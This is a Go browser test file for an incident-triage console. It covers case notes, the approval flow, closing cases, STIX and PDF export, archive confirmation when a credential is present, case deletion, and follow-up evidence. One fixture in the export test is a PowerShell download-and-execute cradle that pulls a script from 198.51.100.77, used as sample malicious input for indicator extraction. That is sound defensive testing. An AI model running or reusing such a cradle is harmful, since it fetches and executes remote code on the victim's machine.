//go:build unix

package main

import (
	"bytes"
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"time"

	"github.com/casebook/casebook/internal/app/suppress"
	"github.com/casebook/casebook/internal/dev/testenv"
	"github.com/casebook/casebook/internal/store/bundle"
	"github.com/casebook/casebook/runtime"
	"github.com/casebook/casebook/sessions"
	"github.com/casebook/casebook/sessions/artifacts"
	"github.com/casebook/casebook/steps"
	"github.com/casebook/casebook/steps/alert"
	"github.com/casebook/casebook/steps/incident/tools"
	"github.com/casebook/casebook/transcripts"
)

// The console's journeys on a case that has finished.

// visit runs an order, and opens its case.
func (c console) visit(order string) string {
	c.Helper()
	id := c.start(order)
	c.ended(id)
	c.open("/cases/" + id)
	c.sees(".verdict", "")
	return id
}

// ranYesterday puts a case into the server's store, without the server.
func (c console) ranYesterday(request runtime.Request) string {
	c.Helper()
	rt := runtime.Runtime{
		Store: sessions.NewStore(filepath.Join(c.home, "store")), Investigations: steps.All(steps.Config{}),
		Hooks: sessions.Hooks{Now: func() time.Time { return time.Now().Add(-24 * time.Hour) }},
	}
	state, err := rt.Start(c.Context(), request)
	c.check(err)
	return state.ID
}

// listedUnder chooses a value of a filter, and wants that case listed with those words.
func (c console) listedUnder(filter, value, id, words string) {
	c.Helper()
	c.open("/")
	c.until(`(e => (e.value = ` + quoted(value) + `, e.dispatchEvent(new Event("input", {bubbles: true}))))(document.querySelector("select[name=` + filter + `]"))`)
	c.sees(`.cases a[href$="`+id+`"]`, words)
	c.until(`[...document.querySelectorAll(".cases .state")].every(e => e.textContent.includes(` + quoted(words) + `))`)
	c.fitsAPhone()
}

func (c console) notesOnce() {
	id := c.visit(`{"kind":"alert","paths":["auth.log"]}`)
	c.click("button", "Add a note")
	c.paste("note", "Our own pentest, from 203.0.113.45.\nSee https://wiki.example.org/pentest")
	c.losesTheNextReply()
	c.click("button", "Add the note")
	c.sees("dialog [role=alert]", "cannot be reached")
	c.click("button", "Add the note")
	c.lacks("dialog", "")
	if notes := c.ended(id).Notes; len(notes) != 1 {
		c.Errorf("a note that was saved again became %d", len(notes))
	}
	c.contains(c.until(`document.getElementById("notes").innerText.replace(/\n+/g, "\n")`).(string), "from 203[.]0[.]113[.]45.\nSee https://wiki.example.org/pentest")
	c.until(`scrollTo(0, 0), document.getElementById("notes").getBoundingClientRect().bottom < innerHeight`)
	c.fitsAPhone()

	// The same words on purpose are another note.
	for range 2 {
		c.click("button", "Add a note")
		c.paste("note", "still going")
		c.click("button", "Add the note")
		c.lacks("dialog", "")
	}
	if notes := c.ended(id).Notes; len(notes) != 3 {
		c.Errorf("three notes became %d", len(notes))
	}
}

func (c console) renewsAndWithdraws() {
	request, err := tools.NewRequest(c.Context(), bytes.NewReader(c.read(c.incident[1])), c.incident[3])
	c.check(err)
	request.Settings = transcripts.Settings{ApprovalTTL: time.Hour}
	id := c.ranYesterday(request)
	answer := func(offer, reason, choice string) {
		c.open("/cases/" + id)
		c.click(".notice button", offer)
		c.paste("reason", reason)
		c.fitsAPhone()
		c.click("dialog button", choice)
		c.lacks("dialog", "")
	}
	c.listedUnder("approval", "expired", id, "Action expired")
	c.open("/cases/" + id)
	c.sees(".notice", "The proposed action expired")
	c.lacks(".report", "approve")
	c.fitsAPhone()

	answer("Renew", "it still fails", "Renew")
	c.sees(".notice", "needs approval")
	c.listedUnder("approval", "pending", id, "Needs approval")
	answer("Review", "the canary agrees", "Approve")
	c.listedUnder("approval", "approved", id, "Action approved")
	answer("Withdraw", "it holds a migration", "Deny")
	c.contains(c.sees(".notice", "Denied by on-call"), "Renewed by on-call", "it still fails", "Approved by on-call", "the canary agrees")
	c.fitsAPhone()
	c.listedUnder("approval", "denied", id, "Action denied")
}

func (c console) closes() {
	c.save("quoted.log", bytes.ReplaceAll(c.read(c.breakIn()[1]), []byte("ssh2"), []byte("ssh2 zanzibar")))
	id := c.visit(`{"kind":"alert","paths":["quoted.log"]}`)
	c.click("button", "Close case")
	c.click("dialog label", "False positive")
	c.paste("cause", "scanner "+markup)
	c.fitsAPhone()
	c.click("button", "Record the outcome")
	c.sees(".meta", "False positive")
	c.showsAsText(".banner", "scanner "+markup)
	c.lacks(".report", "--suppress")
	c.click("button", "Show the suppression")
	if rules, err := suppress.Read(strings.NewReader(c.sees("dialog pre", ""))); err != nil || len(rules) == 0 || !strings.HasSuffix(rules[0].Reason, markup) {
		c.Errorf("the offer reads as %+v, %v", rules, err)
	}
	c.fitsAPhone()
	c.listedUnder("outcome", "false-positive", id, "False positive")

	// Only the case's evidence has this word.
	c.open("/?q=zanzibar")
	c.click(`.cases a[href$="`+id+`"]`, "Match: evidence")
	c.click("button", "Outcome")
	c.click("dialog label", "Confirmed")
	c.click("button", "Record the outcome")
	c.sees(".meta", "Confirmed")
	c.lacks(".notice", "silenced")
}

func (c console) downloadsWhole() {
	c.save("mail/a.ps1", []byte(`IEX (New-Object Net.WebClient).DownloadString('http://198.51.100.77/a.ps1')`))
	c.save("mail/b.txt", []byte("minutes"))
	id := c.visit(`{"kind":"file","paths":["mail"]}`)
	c.contains(string(c.download("STIX", id+".stix.json")), "[url:value = 'http://198.51.100.77/a.ps1']")

	id = c.visit(`{"kind":"incident","title":"決済が遅い"}`)
	c.sees("h1", "決済が遅い")
	c.download("PDF", id+".pdf")
	testenv.Installed(c, "poppler-data", "/usr/share/poppler/cMap")
	shown, err := exec.CommandContext(c.Context(), testenv.Program(c, "pdftotext"), filepath.Join(c.downloads, id+".pdf"), "-").Output()
	c.check(err)
	c.contains(string(shown), "決済が遅い")
}

func (c console) confirmsASecret() {
	id := c.ranYesterday(runtime.Request{Kind: alert.Kind, Title: "From before masking", Input: alert.Input{
		Sources: []alert.Source{{File: artifacts.File{Name: "pasted"}, Text: pastedLog}},
	}})
	archive := filepath.Join(c.downloads, id+bundle.Extension)
	ask := func(choice string) {
		c.click("summary", "Download")
		c.click(".menu a", "Archive")
		c.sees("dialog", "holds a credential")
		c.fitsAPhone()
		c.click("dialog button", choice)
		c.lacks("dialog", "")
	}
	c.open("/cases/" + id)
	ask("Cancel")
	c.download("Markdown", id+".md") // which would have come second
	if _, err := os.Stat(archive); err == nil {
		c.Fatal("the archive was downloaded without confirmation")
	}
	ask("Download")
	c.eventually("the archive is downloaded", func() bool {
		_, err := os.Stat(archive)
		return err == nil
	})
}

func (c console) deletes() {
	log := c.save("doomed.log", bytes.ReplaceAll(c.read(c.breakIn()[1]), []byte("203.0.113.45"), []byte("198.51.100.99")))
	c.open("/new?kind=alert")
	c.pick(log)
	id := c.investigate().Session
	later := c.start(`{"kind":"alert","text":"198.51.100.99"}`)
	c.ended(later)

	c.click(`[title="Delete the case"]`, "")
	c.sees("dialog", "1 stored input")
	c.sees(`dialog a[href$="`+later+`"]`, "")
	c.fitsAPhone()
	c.click("dialog button", "Cancel")
	c.want(200, "GET /api/v1/sessions/"+id, "")

	c.click(`[title="Delete the case"]`, "")
	c.click("dialog button", "Delete the case")
	c.sees(`.cases a[href$="`+later+`"]`, "")
	c.lacks(".cases b", "doomed.log")
	c.want(404, "GET /api/v1/sessions/"+id, "")
	if kept, _ := filepath.Glob(filepath.Join(c.home, "store", "blobs", "*", "*", "doomed.log")); len(kept) > 0 {
		c.Errorf("the upload is left: %q", kept)
	}
}

func (c console) followsUp() {
	failures, login, _ := strings.Cut(strings.ReplaceAll(string(c.read(c.breakIn()[1])), "203.0.113.45", "198.51.100.60"), "2026-03-09T02:15:00Z")
	c.save("failures.log", []byte(failures))
	c.visit(`{"kind":"alert","paths":["failures.log"]}`)
	c.sees(".verdict", "Medium")
	c.click("button", "Add evidence")
	c.click("button", "Add the evidence")
	c.sees("dialog [role=alert]", "Give a file")
	c.pick(c.save("login.log", []byte("2026-03-09T02:15:00Z"+login)))
	c.fitsAPhone()
	c.click("button", "Add the evidence")
	c.sees(".verdict", "High")
	c.sees("#what-changed", "from medium to high")
	c.lacks(".meta", "Running")
	c.fitsAPhone()

	c.paste("question", "What did 198.51.100.60 do? "+markup)
	c.press("\r")
	c.sees("#questions a.cite", "")
	c.until(`(box => box.top >= 0 && box.top < innerHeight)(document.querySelector("#questions .paragraph").getBoundingClientRect())`)
	c.showsAsText("#questions", markup)
	c.click("[role=tab]", "Activity")
	c.sees(".entry", "Reopened by on-call")
	c.sees(".entry", "on-call asked")
}
